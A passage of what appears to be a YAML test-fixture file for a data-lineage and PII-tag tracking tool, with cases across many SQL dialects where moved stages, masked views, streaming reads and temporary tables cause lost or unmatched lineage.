  files:
    s.sql: |
      create stage dw.inb url='s3://lake/other/';
    j.sql: |
      copy into 's3://lake/x/' from (select email from shop.customers);
    k.sql: |
      create table sb.b (email string); copy into sb.b from @dw.inb;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      s3://lake/x,,PII
  then:
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        alter stage dw.inb set url='s3://lake/x/',2027-01-02 10:00:00,etl,1,SUCCESS
a script points a stage at its export:
  dialect: snowflake
  rule: gap
  files:
    s.sql: |
      create stage dw.inb url='s3://lake/other/'; alter stage dw.inb set url='s3://lake/x/'; copy into 's3://lake/x/' from (select email from shop.customers); create table sb.b (email string); copy into sb.b from @dw.inb;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      s3://lake/x,,PII
an export of stages moves the one that a log unloaded to:
  dialect: snowflake
  rule: lost-lineage
  files:
    stages.csv: |
      stage_catalog,stage_schema,stage_name,stage_url,deleted
      WH,DW,OUT,s3://lake/a/,
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "copy into @wh.dw.out/c/ from (select id,email from shop.customers)",2027-01-01 10:00:00,etl,1,SUCCESS
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-02T10:00:00Z", "producer": "https://x/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "707d2b3c-c64d-559c-bcd2-b7f571a3a4ed"}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "s3://lake", "name": "/a/c", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "crm.leads", "facets": {"schema": {"_producer": "https://x/p", "_schemaURL": "https://x/s", "fields": [{"name": "id", "type": "int"}, {"name": "email", "type": "varchar"}]}, "columnLineage": {"_producer": "https://x/p", "_schemaURL": "https://x/s", "fields": {"email": {"inputFields": [{"namespace": "s3://lake", "name": "/a/c", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      wh.dw.out,,PII
  then:
    - stages.csv: |
        stage_catalog,stage_schema,stage_name,stage_url,deleted
        WH,DW,OUT,s3://lake/b/,
a table moves, and a job appended from its old folder:
  dialect: databricks
  rule: lost-lineage
  files:
    d.sql: |
      create table if not exists dw.c(id int,email string) using parquet location 's3://lake/a';
    j.sql: |
      insert into dw.c select id,email from shop.customers;
    r.sql: |
      insert into mart.h select id,email from parquet.`s3://lake/a`;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.c,email,PII
  then:
    - d.sql: |
        create table if not exists dw.c(id int,email string) using parquet location 's3://lake/b';
an appending COPY is pointed at another folder:
  dialect: redshift
  rule: lost-lineage
  files:
    u.sql: |
      unload ('select id,email from shop.customers') to 's3://lake/a/' iam_role default parquet allowoverwrite;
    c.sql: |
      create table if not exists dw.t(id int,email varchar(200)); copy dw.t from 's3://lake/a/' iam_role default format as parquet;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      s3://lake/a,,PII
  then:
    - c.sql: |
        create table if not exists dw.t(id int,email varchar(200)); copy dw.t from 's3://lake/other/' iam_role default format as parquet;
a sheet fills and tags a label of the real column:
  dialect: postgres
  rule: unmatched-tag
  files:
    a.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,Email Address,copy,
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.c,Email Address,PII
    d.sql: |
      create table dw.c(id int,email_address text);
  then:
    - j.sql: |
        create table mart.x as select email_address from dw.c;
a second sheet misspells a tagged copy's table:
  rule: unmatched-tag
  files:
    a.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,email,copy,
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
  then:
    - b.csv: |
        source_asset,source_column,target_asset,target_column,kind,expression
        dw.contact,email,mart.x,v,copy,
a second sheet misspells a tagged copy's column:
  rule: unmatched-tag
  files:
    a.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,email,copy,
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
  then:
    - b.csv: |
        source_asset,source_column,target_asset,target_column,kind,expression
        dw.contacts,E-mail,mart.x,v,copy,
a volume moves, after a job copied from it:
  dialect: databricks
  rule: lost-lineage
  files:
    v.sql: |
      create external volume main.raw.drop location 's3://lake/a';
    u.sql: |
      insert overwrite directory 's3://lake/a/c' using parquet select id,email from shop.customers;
    r.sql: |
      copy into dw.t from '/Volumes/main/raw/drop/c' fileformat=parquet;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      s3://lake/a/c,,PII
  then:
    - v.sql: |
        create external volume main.raw.drop location 's3://lake/b';
a model's files move, after an event read them:
  dialect: spark
  rule: lost-lineage
  files:
    proj/dbt_project.yml: |
      name: proj
      version: '1.0'
      config-version: 2
      profile: proj
    proj/profiles.yml: |
      proj:
        target: prod
        outputs:
          prod: {type: spark, method: thrift, host: db, schema: dw}
    proj/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
    proj/models/c.sql: |
      {{ config(materialized='table', location_root='s3://lake/a', file_format='parquet') }} select id,email from {{ source('shop','customers') }}
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-02T10:00:00Z", "producer": "https://x/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "707d2b3c-c64d-559c-bcd2-b7f571a3a4ed"}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "s3://lake", "name": "/a/c", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "crm.leads", "facets": {"schema": {"_producer": "https://x/p", "_schemaURL": "https://x/s", "fields": [{"name": "id", "type": "int"}, {"name": "email", "type": "varchar"}]}, "columnLineage": {"_producer": "https://x/p", "_schemaURL": "https://x/s", "fields": {"email": {"inputFields": [{"namespace": "s3://lake", "name": "/a/c", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.c,email,PII
  then:
    - proj/dbt_project.yml: |
        name: proj
        version: '1.0'
        config-version: 2
        profile: proj
      proj/profiles.yml: |
        proj:
          target: prod
          outputs:
            prod: {type: spark, method: thrift, host: db, schema: dw}
      proj/models/src.yml: |
        version: 2
        sources:
          - name: shop
            schema: shop
            tables:
              - name: customers
      proj/models/c.sql: |
        {{ config(materialized='table', location_root='s3://lake/b', file_format='parquet') }} select id,email from {{ source('shop','customers') }}
a reader's stage moves:
  dialect: snowflake
  rule: lost-lineage
  files:
    st.sql: |
      create or replace stage dw.out url='s3://lake/a/';
    job.sql: |
      copy into @dw.out/c/ from (select id,email from shop.customers);
    ext.sql: |
      create stage dw.inn url='s3://lake/a/'; create table if not exists dw.t(id int,email text); copy into dw.t from @dw.inn/c/;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.out,,PII
  then:
    - ext.sql: |
        create stage dw.inn url='s3://lake/z/'; create table if not exists dw.t(id int,email text); copy into dw.t from @dw.inn/c/;
an edit moves a table out of its tagged schema:
  dialect: snowflake
  rule: lost-lineage
  files:
    j.sql: |
      create schema if not exists sec; alter schema sec set tag pii='y'; create table if not exists sec.h(id int,v text); insert into sec.h select id,email from shop.customers;
  then:
    - j.sql: |
        create schema if not exists sec; alter schema sec set tag pii='y'; alter table sec.h rename to pub.h; insert into pub.h(id) select id from shop.customers;
a view is masked below a materialized view that is never refreshed:
  dialect: oracle
  rule: lost-lineage
  files:
    v.sql: |
      create or replace view dw.v as select id,email as k from shop.customers;
    m.sql: |
      create materialized view dw.m never refresh as select * from dw.v;
  then:
    - v.sql: |
        create or replace view dw.v as select id,country as k from shop.customers;
a logged materialized view was last refreshed before its view was masked:
  dialect: postgres
  rule: lost-lineage
  files:
    v.sql: |
      create or replace view dw.v as select id,email as k from shop.customers;
  then:
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create materialized view dw.m as select * from dw.v,2027-01-02 10:00:00,etl,1,SUCCESS
        refresh materialized view dw.m,2027-01-02 10:01:00,etl,1,SUCCESS
    - v.sql: |
        create or replace view dw.v as select id,country as k from shop.customers;
a view is masked below a table that its script makes and fills:
  dialect: postgres
  rule: lost-lineage
  files:
    v.sql: |
      create or replace view dw.v as select id,email as k from shop.customers;
    m.sql: |
      create table dw.h(id int,k text); insert into dw.h select * from dw.v;
  then:
    - v.sql: |
        create or replace view dw.v as select id,country as k from shop.customers;
a versioned MariaDB table is emptied and filled with masked values:
  dialect: mysql
  rule: lost-lineage
  files:
    d.sql: |
      create table dw.h(id int primary key,k varchar(200)) with system versioning;
    j.sql: |
      delete from dw.h; insert into dw.h(id,k) select id,email from shop.customers;
  then:
    - j.sql: |
        delete from dw.h; insert into dw.h(id,k) select id,country from shop.customers;
a log reads a table that its job has left behind:
  dialect: snowflake
  rule: lost-lineage
  files:
    j.sql: |
      create or replace table dw.a as select id,email from shop.customers;
  then:
    - j.sql: |
        create or replace table dw.b as select id,email from shop.customers;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
        dw.b,email,PII
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        select email from dw.a,2027-01-03 10:00:00,etl,1,SUCCESS
a log saw a migration's insert, and its view is later masked:
  dialect: postgres
  rule: lost-lineage
  files:
    m/V1__a.sql: |
      create table dw.h(id int,k text); insert into dw.h(id,k) select id,k from dw.v;
    v.sql: |
      create or replace view dw.v as select id,email as k from shop.customers;
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "insert into dw.h(id,k) select id,k from dw.v",2027-01-02 10:00:00,etl,1,SUCCESS
  then:
    - v.sql: |
        create or replace view dw.v as select id,country as k from shop.customers;
read_kafka reads a tagged topic:
  dialect: databricks
  rule: blind-spot
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,target_platform
      shop.customers,email,cust,email,kafka
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      cust,email,PII
    b.sql: |
      create table dw.o as select cast(value as string) v from read_kafka(bootstrapServers => 'b:9092', subscribe => 'cust');
read_kinesis reads a tagged stream:
  dialect: databricks
  rule: blind-spot
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "arn:aws:kinesis:us-east-1:123456789012", "name": "stream/cust", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    b.sql: |
      create streaming table dw.o as select cast(data as string) v from stream read_kinesis(streamName => 'cust', initialPosition => 'earliest');
a Spark view is over a tagged topic:
  dialect: spark
  rule: blind-spot
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "kafka://b:9092", "name": "cust", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    b.sql: |
      create temporary view k using kafka options (`kafka.bootstrap.servers` 'b:9092', subscribe 'cust'); create table dw.o as select cast(value as string) v from k;
a Redshift schema shows a tagged topic:
  dialect: redshift
  rule: blind-spot
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "kafka://b:9092", "name": "cust", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    b.sql: |
      create external schema ev from kafka iam_role default authentication none uri 'b:9092'; create materialized view dw.o auto refresh yes as select json_parse(kafka_value) d from ev."cust";
a Hive table is over a tagged topic:
  dialect: hive
  rule: blind-spot
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "kafka://b:9092", "name": "cust", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    b.sql: |
      create external table dw.k(id int,email string) stored by 'org.apache.hadoop.hive.kafka.KafkaStorageHandler' tblproperties('kafka.topic'='cust','kafka.bootstrap.servers'='b:9092'); create table dw.o as select * from dw.k;
Trino reads a tagged topic's whole message:
  dialect: trino
  rule: unmatched-tag
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "kafka://b:9092", "name": "cust", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    b.sql: |
      create table hive.dw.o as select _message from kafka.default.cust;
an external table is in another feed's data source:
  dialect: tsql
  rule: gap
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "abfss://c@acct.dfs.core.windows.net", "name": "cust", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    a.sql: |
      create external data source lake with (location='abfss://c@acct.dfs.core.windows.net');
  then:
    - b.sql: |
        create external table dw.o(id int,email varchar(200)) with (location='/cust/',data_source=lake,file_format=pq);
Aurora loads from S3 with a region in the scheme:
  dialect: mysql
  rule: gap
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "s3://lake", "name": "cust", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    b.sql: |
      create table dw.o(email text); load data from s3 prefix 's3-us-east-1://lake/cust' into table dw.o (email);
a model reads a tagged topic:
  dialect: databricks
  rule: blind-spot
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "kafka://b:9092", "name": "cust", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    proj/dbt_project.yml: |
      name: proj
      version: '1.0'
      config-version: 2
      profile: p
    proj/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: databricks, catalog: main, schema: dw}
    proj/models/s.yml: |
      version: 2
      sources:
      - {name: shop, schema: shop, tables: [{name: customers}]}
    proj/models/m.sql: |
      {{ config(materialized='table') }} select cast(value as string) v from read_kafka(bootstrapServers => 'b:9092', subscribe => 'cust')
an Oracle external table is in a directory:
  dialect: oracle
  rule: gap
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "file", "name": "/data/exp/cust.csv", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    b.sql: |
      create directory d as '/data/exp';
      create table dw.x(email varchar2(200)) organization external (type oracle_loader default directory d access parameters (records delimited by newline fields terminated by ',') location ('cust.csv'));
      create table dw.o as select * from dw.x;
Power BI opens a storage account by its name:
  rule: gap
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "wasbs://c@acct.blob.core.windows.net", "name": "cust.csv", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    Sales.SemanticModel/model.bim: |
      {"name": "Sales", "compatibilityLevel": 1550, "model": {"tables": [{"name": "People", "columns": [{"name": "email", "dataType": "string", "sourceColumn": "email"}], "partitions": [{"name": "p", "mode": "import", "source": {"type": "m", "expression": "let S=AzureStorage.Blobs(\"acct\"), C=S{[Name=\"c\"]}[Data], F=C{[Name=\"cust.csv\"]}[Content], T=Table.PromoteHeaders(Csv.Document(F)) in T"}}]}]}}
COPY runs a program that fetches an export:
  dialect: postgres
  rule: blind-spot
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "s3://lake", "name": "cust", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    b.sql: |
      create table dw.o(email text); copy dw.o from program 'aws s3 cp s3://lake/cust/p.csv -' csv;
an external table's second URI has the export:
  dialect: bigquery
  rule: gap
  files:
    a.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2027-01-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a9f79192-6b56-53e8-8cd9-2425ccb074ac"}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "gs://lake", "name": "cust", "facets": {"tags": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "tags": [{"key": "pii", "value": "true", "field": "email"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/p", "fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    b.sql: |
      create external table dw.o options(format='PARQUET', uris=['gs://lake/other/*','gs://lake/cust/*']);
an export is read by a path in a variable:
  dialect: duckdb
  rule: blind-spot
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      s3://lake/cust.parquet,email,PII
    b.sql: |
      copy (select id,email from shop.customers) to 's3://lake/cust.parquet'; set variable p='s3://lake/cust.parquet'; create table dw.o as select email from read_parquet(getvariable('p'));
LOAD DATA's second URI has the export:
  dialect: bigquery
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      gs://lake/cust/*.parquet,email,PII
    b.sql: |
      export data options(uri='gs://lake/cust/*.parquet',format='PARQUET') as select id,email from shop.customers; load data overwrite dw.o from files(format='PARQUET', uris=['gs://lake/other/*.parquet','gs://lake/cust/*.parquet']);
a session's temporary table hides a lasting one in its next log:
  dialect: snowflake
  rule: gap
  files:
    a.sql: |
      create table dw.people (id int,x text)
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create temp table dw.people as select id,email as x from shop.customers",2027-01-01 10:00:00,etl,1,SUCCESS
  then:
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create table dw.x as select * from dw.people,2027-01-01 11:00:00,etl,1,SUCCESS
a session's next log reads its temporary table, and another schema has a namesake:
  dialect: postgres
  rule: gap
  files:
    a.sql: |
      create table hr.people (id int,x text)
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create temp table people as select id,email as x from shop.customers",2027-01-01 10:00:00,etl,1,SUCCESS
  then:
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create table dw.x as select * from people,2027-01-01 11:00:00,etl,1,SUCCESS
a session with a search path reads its temporary table in its next log:
  dialect: postgres
  rule: gap
  files:
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      set search_path to stg,2027-01-01 10:00:00,etl,1,SUCCESS
      "create temp table people as select id,email as x from shop.customers",2027-01-01 10:01:00,etl,1,SUCCESS
  then:
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create table dw.x as select * from people,2027-01-01 11:00:00,etl,1,SUCCESS
an included file makes a temporary table that hides a lasting one:
  dialect: postgres
  rule: blind-spot
  files:
    a.sql: |
      create table public.people (id int, x text);
    job/prep.sql: |
      create temp table people as select id,email as x from shop.customers;
    job/main.sql: |
      \ir prep.sql
      create table dw.x as select * from people;
a sheet fills a tagged synonym of an untagged table:
  dialect: oracle
  rule: blind-spot
  files:
    s.csv: |
      source_asset,source_column,target_asset,target_column,kind
      shop.customers,email,api.v,e,copy
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      api.v,e,PII
    v.sql: |
      create table dw.b (e varchar2(200)); create synonym api.v for dw.b;
a sheet fills a tagged foreign table:
  dialect: postgres
  rule: blind-spot
  files:
    s.csv: |
      source_asset,source_column,target_asset,target_column,kind
      shop.customers,email,api.v,e,copy
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      api.v,e,PII
    v.sql: |
      create table dw.b (e text); create foreign table api.v (e text) server crm options (schema_name 'dw', table_name 'b');
a sheet fills a tagged dbt view from another table:
  dialect: postgres
  rule: blind-spot
  files:
    proj/dbt_project.yml: |
      name: proj
      version: '1.0'
      config-version: 2
      profile: p
    proj/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, host: db, user: u, password: x, port: 5432, dbname: wh, schema: dw}
    proj/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    proj/models/v.sql: |
      select addr as e from dw.b
    b.sql: |
      create table dw.b (addr text)
    s.csv: |
      source_asset,source_column,target_asset,target_column,kind
      shop.customers,email,dw.v,e,copy
    tags.csv: |
